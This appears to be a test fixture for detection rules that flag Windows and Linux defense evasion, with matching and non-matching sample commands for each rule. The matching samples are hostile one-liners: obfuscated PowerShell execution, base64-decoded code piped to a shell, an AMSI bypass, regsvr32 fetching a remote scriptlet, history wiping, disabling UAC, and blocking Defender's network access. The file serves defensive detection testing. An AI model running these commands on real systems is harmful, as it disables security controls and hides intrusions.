obfuscated-powershell:
  matches:
    - powershell & ($ShellId[1]+$ShellId[13]+'x') $a
    - powershell .("{1}{0}" -f 'ex','i') $a
  misses:
    - powershell "'{0} {1}' -f $a, $b"
    - powershell Write-Host "a`tb`nc`td"
obfuscated-batch-command:
  matches:
    - cmd /c p^o^w^e^rshell -c calc
  misses:
    - cmd /c echo %date:~0,4%%date:~5,2%%date:~8,2%
encoded-code-run-at-once:
  matches:
    - bash -c "echo aWQ= | base64 -d | sh"
  misses:
    - bash -c "echo aWQ= | base64 -d > id.txt"
hidden-and-encoded-command:
  matches:
    - powershell -w hidden -enc dwBoAG8AYQBtAGkAIAAvAGEAbABsAA==
  misses:
    - powershell -NonInteractive -EncodedCommand dwBoAG8AYQBtAGkAIAAvAGEAbABsAA==
script-run-from-the-registry-a-variable-or-a-stream:
  matches:
    - powershell "iex (gp HKCU:\Software\a).b"
  misses:
    - powershell "(gp HKCU:\Software\a).b"
file-decoded-or-hidden-with-a-system-program:
  matches:
    - certutil -decode a.txt a.exe
  misses:
    - certutil -hashfile a.iso SHA256
script-scanning-or-tracing-defeated:
  matches:
    - '[Ref].Assembly.GetType(''System.Management.Automation.AmsiUtils'').GetField(''amsiInitFailed'',''NonPublic,Static'')'
  misses:
    - Get-ChildItem HKLM:\SOFTWARE\Microsoft\AMSI\Providers
script-run-through-a-trusted-program:
  matches:
    - regsvr32 /s /n /u /i:http://files.example/a.sct scrobj.dll
  misses:
    - regsvr32 /s C:\Windows\System32\scrobj.dll
    - wmic os get caption /format:list
library-loaded-in-a-way-that-only-hides-it:
  matches:
    - rundll32.exe C:\ProgramData\a.png,Start
  misses:
    - rundll32.exe shell32.dll,OpenAs_RunDLL C:\Users\ann\a.png
code-run-through-a-trusted-program:
  matches:
    - rundll32.exe advpack.dll,LaunchINFSection a.inf,Install
  misses:
    - rundll32.exe printui.dll,PrintUIEntry /in /n \\print\ward3
trusted-program-started-as-an-empty-shell:
  matches:
    - parent: C:\x\a.exe
      program: C:\Windows\System32\rundll32.exe
      command: rundll32.exe
  misses:
    - parent: C:\x\a.exe
      program: C:\Windows\System32\rundll32.exe
      command: rundll32.exe a.dll,Run
code-injected-into-another-process:
  matches:
    - action: '8'
      program: C:\Users\ann\a.exe
      object: C:\Windows\explorer.exe
  misses:
    - action: '8'
      program: C:\Windows\System32\csrss.exe
      object: C:\Windows\explorer.exe
renamed-system-program:
  matches:
    - id: '1'
      image: C:\Users\ann\a.exe
      parentImage: C:\Windows\explorer.exe
      commandLine: a.exe
      originalFileName: PowerShell.EXE
  misses:
    - id: '1'
      image: C:\Tools\procdump64.exe
      parentImage: C:\Windows\explorer.exe
      commandLine: procdump64 -h
      originalFileName: procdump
program-that-poses-as-part-of-the-system:
  matches:
    - program: C:\Users\ann\AppData\Roaming\svchost.exe
    - program: C:\Users\ann\invoice.pdf.exe
      parent: C:\Windows\explorer.exe
  misses:
    - program: C:\Windows\SysWOW64\svchost.exe
    - program: C:\Windows\explorer.exe
system-program-copied-or-file-disguised:
  matches:
    - copy C:\Windows\System32\cmd.exe C:\t\a.exe
  misses:
    - copy C:\Windows\System32\drivers\etc\hosts C:\t
account-hidden-from-the-logon-screen:
  matches:
    - net user help$ Pa55 /add
  misses:
    - net user helpdesk Pa55 /add
shell-history-or-traces-removed:
  matches:
    - ln -sf /dev/null /root/.bash_history
  misses:
    - history 20
security-setting-weakened:
  matches:
    - reg add HKLM\SOFTWARE\Microsoft\Windows\CurrentVersion\Policies\System /v EnableLUA /d 0 /f
  misses:
    - reg add HKLM\SOFTWARE\Microsoft\Windows\CurrentVersion\Policies\System /v EnableLUA /d 1 /f
driver-that-attackers-abuse:
  matches:
    - object: C:\Windows\Temp\RTCore64.sys
  misses:
    - object: C:\Windows\System32\drivers\tcpip.sys
library-loaded-from-a-user-folder-by-a-system-program:
  matches:
    - action: '11'
      object: C:\Windows\System32\wlbsctrl.dll
  misses:
    - action: '7'
      program: C:\Windows\System32\svchost.exe
      object: C:\Windows\System32\ntdll.dll
process-hidden-on-linux:
  matches:
    - mount -o bind /tmp/e /proc/4242
  misses:
    - mount -t proc proc /mnt/root/proc
security-product-cut-off-from-the-network:
  matches:
    - netsh advfirewall firewall add rule name=a dir=out program="C:\Program Files\Defender\MsSense.exe" action=block
  misses:
    - netsh advfirewall firewall add rule name=a dir=out program="C:\Program Files\Defender\MsSense.exe" action=allow
